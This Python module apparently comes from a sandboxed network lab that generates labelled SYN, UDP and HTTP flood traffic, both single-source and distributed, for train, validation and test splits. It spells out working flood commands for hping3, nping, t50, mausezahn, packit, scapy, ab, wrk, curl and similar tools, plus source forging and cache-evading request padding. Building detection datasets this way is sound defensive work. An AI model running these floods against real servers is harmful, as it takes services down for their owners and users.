"""SYN, UDP and HTTP floods, from one source and from many."""

import socket
import time
from collections.abc import Callable
from functools import partial

from lab.addresses import CROWD
from lab.clients import fetch, perl, scapy, udp_socket
from lab.recipes import Plan, recipe
from lab.sandbox import scratch_file
from lab.servers.sockets import open_ports
from lab.servers.web import Site, serve_site
from lab.stage import Stage, add_rules


def _packet_flood(stage: Stage, protocol: str, many: bool, one_flow: bool = False) -> Plan:
    choose, server = stage.choose, stage.server
    udp = protocol == "udp"
    port = choose.option(
        "port", (80, 53, 123, 443, 5060, 27015) if udp else (80, 80, 443, 22, 25, stage.rng.randint(1025, 30_000))
    )
    state = choose.option("port_state", ("open", "open", "open", "closed", "dropped"))
    if state == "dropped":
        stage.firewall(f"{protocol} dport {port} drop")
    elif state == "open":
        open_ports(stage, tcp=[port], udp=[port], reply=None)
    if many:
        stage.distribute(choose.count("sources", 20, 2_500))
        # A forged source never hears the answer, so it sends no reset.
        if choose.one("forged", (True, True, False)):
            add_rules(
                stage.client,
                "filter hook prerouting priority -300",
                f"{stage.ip} daddr {CROWD.cidr(stage.version)} drop",
            )
    rate = choose.count("rate", 100, 20_000)
    count = choose.note("count", min(rate * 20, stage.rng.randint(1_000, 3_000)))
    size = choose.option("payload", (0, 16, 64, 512, 1_024, 1_300) if udp else (0, 0, 0, 120))
    pause = 1_000_000 // rate
    # With one source port the whole flood is a single flow, and only its packets can be counted.
    if udp and not many and not one_flow and stage.tool in ("python", "nping"):
        one_flow = choose.one("one_flow", (True, False))
    if stage.tool in ("nping", "packit") and not one_flow:
        # These cannot give each packet a source port of its own.
        ports = ", ".join(f"{n}: {2_000 + n}" for n in range(count))
        rewrite = f"{protocol} sport set numgen inc mod {count} map {{ {ports} }}"
        rule = f"ip daddr {server} {protocol} dport {port} {rewrite}"
        add_rules(stage.client, "filter hook output priority -300", rule)
    count *= 5 if one_flow else 1
    source_ports = "40000" if many or one_flow else f"2000-{2_000 + count}"
    own = stage.client.address()
    commands = {
        "hping3": f"hping3 -q -n {'--udp' if udp else '-S'} -p {port} -d {size} {'-k' * one_flow} "
        + ("--flood" if choose.option("flat_out", (True, False, False)) else f"-i u{pause} -c {count}")
        + f" {server}",
        "nping": f"nping -q -N --{protocol} -p {port} --data-length {size} --rate {rate} -c {count} {server}",
        "t50": f"t50 {server} -s {own} --protocol {protocol.upper()} {'' if udp else '-S'} "
        f"--dport {port} --threshold {count}",
        "mausezahn": f"mausezahn eth0 -q -b {stage.target.mac} -A {CROWD.address(4, 0) + '/21' if many else own} "
        f"-B {server} "
        f"-c {count if one_flow else 1} -d {pause} -p {max(size, 20)} "
        f"-t {protocol} sp={source_ports},dp={port}{'' if udp else ',flags=syn'}",
        "packit": f"packit -t {protocol} -s {own} -d {server} -S 40000 -D {port} {'' if udp else '-F S'} "
        f"-c {count} -b {rate} -p {'x' * max(size, 1)}",
        "scapy": scapy(
            f"send(IP(dst='{server}') / {protocol.upper()}(sport={40000 if one_flow else (2_000, 2_000 + count)}, "
            f"dport={port}) / bytes({size}), count={count if one_flow else 1}, inter={1 / rate}, verbose=0)"
        ),
    }
    action: Callable[[], object]
    if stage.tool == "python":
        action = partial(_send_flood, stage, port, count, rate, bytes(size) if udp else None, one_flow)
    else:
        action = partial(stage.launch, commands[stage.tool], check=False)
    return Plan(
        action,
        stage.attack("dos", port),
        min_flows=1 if one_flow else 200,
        min_packets=500,
        seconds=25,
        packets=16_000 if one_flow else 11_000,
    )


def _send_flood(stage: Stage, port: int, count: int, rate: int, datagram: bytes | None, one_flow: bool) -> None:
    """Without raw sockets: datagrams, or connections dropped straight after their SYN."""
    began = time.monotonic()
    with udp_socket(stage.server) as shared:
        for sent in range(count):
            if stage.over.wait(began + sent / rate - time.monotonic()):
                return
            with socket.socket(shared.family, socket.SOCK_STREAM if datagram is None else socket.SOCK_DGRAM) as fresh:
                if datagram is None:
                    fresh.setblocking(False)
                    fresh.connect_ex((stage.server, port))
                else:
                    (shared if one_flow else fresh).sendto(datagram, (stage.server, port))


@recipe(
    "syn-flood",
    train={"hping3": 6, "python": 2},
    validation={"hping3": 1, "nping": 1, "t50": 1, "mausezahn": 1},
    test={"packit": 1, "scapy": 1},
)
def syn_flood(stage: Stage) -> Plan:
    return _packet_flood(stage, "tcp", many=False)


@recipe(
    "distributed-syn-flood",
    train={"hping3": 6},
    validation={"nping": 1, "t50": 1, "mausezahn": 1},
    test={"packit": 1, "scapy": 1},
)
def distributed_syn_flood(stage: Stage) -> Plan:
    return _packet_flood(stage, "tcp", many=True)


@recipe(
    "udp-flood",
    train={"hping3": 4, "python": 5},
    validation={"python": 1, "nping": 1, "t50": 1, "mausezahn": 1},
    test={"packit": 1, "scapy": 1},
)
def udp_flood(stage: Stage) -> Plan:
    return _packet_flood(stage, "udp", many=False)


@recipe(
    "distributed-udp-flood",
    train={"hping3": 3, "python": 2},
    validation={"nping": 1, "t50": 1, "mausezahn": 1},
    test={"packit": 1, "scapy": 1},
)
def distributed_udp_flood(stage: Stage) -> Plan:
    return _packet_flood(stage, "udp", many=True)


@recipe("fixed-port-flood", train={"hping3": 5}, validation={"nping": 2, "mausezahn": 1}, test={"packit": 1})
def fixed_port_flood(stage: Stage) -> Plan:
    return _packet_flood(stage, stage.choose.one("protocol", ("tcp", "udp")), many=False, one_flow=True)


def _http_flood(stage: Stage, many: bool) -> Plan:
    choose = stage.choose
    site = serve_site(stage, tls_share=0 if stage.tool in ("httperf", "siege") else 0.2)
    # Against a far or slow server, a few workers make too few requests to be called a flood.
    sluggish = stage.round_trip > 0.02 or choose.settings.get("think_time") or choose.settings["server"] == "python-1.1"
    workers = choose.one("workers", (16, 32, 64) if many or sluggish else (1, 4, 10, 10, 20, 32, 50, 64))
    keep_alive = choose.option("keep_alive", (stage.tool in ("wrk", "hey", "h2load"), True, True, False))
    if many:
        stage.distribute(choose.count("sources", 12, 400))
    count = choose.count("requests", 500, 800 if site.tls and not keep_alive else 2_500)
    path = choose.option("path", ("/", "/", "/page1.html", "/api/1", "/health", "/?q=1"))
    url = site.url + path
    close = "" if keep_alive else "-H 'Connection: close'"
    commands = {
        "ab": f"ab -q -r -n {count} -c {workers} {'-k' * keep_alive} {url}",
        "wrk": f"wrk {url}" if choose.plain else f"wrk -t 1 -c {max(workers, 8)} -d 12 {close} {url}",
        "curl": f"curl -gsk -Z --parallel-immediate --parallel-max {workers} {close} " + f"-o /dev/null {url} " * count,
        "siege": f"siege -q -b --no-parser -c {workers} -r {count // workers} {url}",
        "httperf": f"httperf --server {site.address} --port {site.port} --uri {path} "
        f"--num-conns {count} --rate {count // 3} --timeout 3",
        "hey": f"hey -n {count} -c {workers} {'' if keep_alive else '-disable-keepalive'} {url}",
        "h2load": f"h2load --h1 -n {count * 2} -c {max(workers, 8)} {url}",
        "perl": perl(workers, keep_alive, f"$c->get(q({url})) for 1..{count // workers}"),
        "aria2c": f"aria2c -q -j {workers} --check-certificate=false "
        f"--enable-http-keep-alive={str(keep_alive).lower()} "
        f"-i {scratch_file('urls', *(line for n in range(count) for line in (url, f' out={n}')))}",
    }
    action: Callable[[], object]
    if stage.tool == "python":
        action = partial(_request_flood, stage, site, path, count, workers, keep_alive)
    elif stage.tool == "curl" and choose.plain:
        action = partial(stage.launch, f"sh -c 'for n in $(seq 400); do curl -s -o /dev/null {url}; done'")
    else:
        action = partial(stage.launch, commands[stage.tool], check=False)
    return Plan(action, stage.attack("dos", site.port), proof=site.requests, min_proof=250, seconds=25, packets=30_000)


def _request_flood(stage: Stage, site: Site, path: str, count: int, workers: int, keep_alive: bool) -> None:
    each = 40 if keep_alive else 1
    body = bytes(stage.choose.count("body", 20, 3_000)) if stage.choose.chance("post", 0.25) else None
    # Random queries and headers, as flood scripts add to get past caches.
    padding = stage.choose.option("padding", (0, 100, 500, 1_000))
    stage.in_parallel(
        lambda n: fetch(site, *[f"{path}?{n**3}"] * each, body=body, padding=stage.rng.randint(padding // 2, padding)),
        range(count // each),
        workers,
    )


@recipe(
    "http-flood",
    train={"ab": 8, "wrk": 5, "curl": 3, "python": 5},
    validation={"ab": 1, "wrk": 1, "siege": 2, "httperf": 1, "hey": 2, "h2load": 1},
    test={"ab": 1, "perl": 2, "aria2c": 1},
    plain_runs={"ab": 3, "wrk": 2},
)
def http_flood(stage: Stage) -> Plan:
    return _http_flood(stage, many=False)


@recipe(
    "distributed-http-flood",
    train={"ab": 3, "wrk": 2, "python": 2},
    validation={"siege": 1, "ab": 1, "hey": 1, "h2load": 1},
    test={"perl": 1, "aria2c": 1},
)
def distributed_http_flood(stage: Stage) -> Plan:
    return _http_flood(stage, many=True)
